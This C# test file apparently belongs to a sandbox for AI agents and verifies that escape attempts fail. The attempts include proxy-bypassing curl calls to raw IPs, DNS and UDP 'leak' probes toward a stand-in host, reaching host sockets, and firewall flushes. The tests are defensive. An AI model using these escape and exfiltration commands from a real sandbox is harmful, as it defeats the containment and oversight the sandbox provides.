using System.Text.Json.Nodes;
using Rein.Loopback.Tests.Agents;

namespace Rein.Loopback.Tests.Workspaces;

/// <summary>The sandbox's ways out, tried from inside. The hosts are mocks in the test's own network.</summary>
public sealed class SandboxNetworkTests
{
    [Fact]
    public async Task ProgramThatIgnoresProxies_IsGovernedAllTheSame_AndGetsItsKeyInjected()
    {
        using var laptop = await Desk.CreateAsync();

        var outcome = await RunningProgram.RunAsync(Desk.Command(laptop, """
            inside '
              ask() { env -i /usr/bin/curl -s --cacert "$SSL_CERT_FILE" -o /dev/null -w "%{http_code}\n" "$@"; }
              ask https://api.openai.com/v1/chat/completions -H content-type:application/json \
                -d "{\"model\": \"gpt-4o\", \"messages\": [{\"role\": \"user\", \"content\": \"Hi\"}]}"
              ask https://api.anthropic.com/v1/models
              ask -k https://198.51.100.10/
              ask --resolve api.anthropic.com:443:198.51.100.10 https://api.anthropic.com/'
            """));

        Assert.Equal("200\n403\n403\n403", outcome.Succeeded());
        Assert.Equal(Laptop.Key, (string?)JsonNode.Parse(Assert.Single(File.ReadLines(laptop.PathOf("calls.jsonl"))))!["key"]);
    }

    [Fact]
    public async Task Dns_IsAnsweredByTheSidecarWhicheverServerIsAsked_AndOtherDatagramsGoNowhere()
    {
        var lines = await Desk.LinesAsync("""
            node -e 'const socket = require("dgram").createSocket("udp4").on("message", (text) => fs.appendFileSync("../heard", text));
                     socket.bind(5353, () => fs.writeFileSync("../heard", "listening\n"))' &
            await test -s ../heard
            cat >ask.js <<'JS'
            const resolver = new (require("dns").promises.Resolver)();
            resolver.setServers(["198.51.100.10"]);
            const socket = require("dgram").createSocket("udp4");
            socket.send("leak", 5353, "198.51.100.10", () => socket.send("leak", 5353, "127.0.0.1", () => socket.close()));
            resolver.resolve4("stolen-secret.example.com").then(([address]) => console.log(address));
            JS
            inside 'node ask.js; getent hosts stolen-secret.example.com | cut -d " " -f 1; refused "ip link add x type dummy" "nft flush ruleset"'
            kill $!
            cat ../heard
            """);

        Assert.Matches(@"^198\.1[89]\.", lines[0]);
        Assert.Equal([lines[0], "listening"], lines[1..]);
    }

    [Fact]
    public async Task MachinesSockets_CannotBeReached_ButALoopbackPortThatAPolicyNamesCan()
    {
        var lines = await Desk.LinesAsync(
            """
            mkdir ../shown
            node -e 'for (const at of [8001, 8002, "../project/in.sock", path.resolve("../shown/s.sock"), path.resolve("../out.sock"), "\0abstract"])
                       http.createServer((_, reply) => reply.end("machine\n")).listen(at)' &
            await curl -s --unix-socket ../out.sock x
            inside '
              refused "curl -s 127.0.0.1:8002" "curl -sf --noproxy x 127.0.0.1:8002" "curl -s --abstract-unix-socket abstract x"
              for socket in in.sock ../shown/s.sock ../out.sock; do refused "curl -s --noproxy x --unix-socket $socket x"; done
              curl -s 127.0.0.1:8001
              node -e "http.createServer((_, reply) => reply.end(\"own\")).listen(8002)" &
              await curl -s localhost:8002
              curl -s localhost:8002' --read ../shown
            kill $!
            """,
            Yaml.Allow("{host: 127.0.0.1, ports: [8001]}"));

        Assert.Equal(["machine", "own"], lines);
    }

    [Fact]
    public async Task BlockFromOutside_StopsTheSandboxedProgramsNextCall()
    {
        var lines = await Desk.LinesAsync("""
            inside 'touch started; await test -e blocked; curl -s --noproxy "*" https://api.openai.com/v1/models' &
            await test -e started
            rein block a >&2
            touch blocked
            wait $!
            """);

        Assert.Contains("agent_blocked", string.Concat(lines));
    }
}
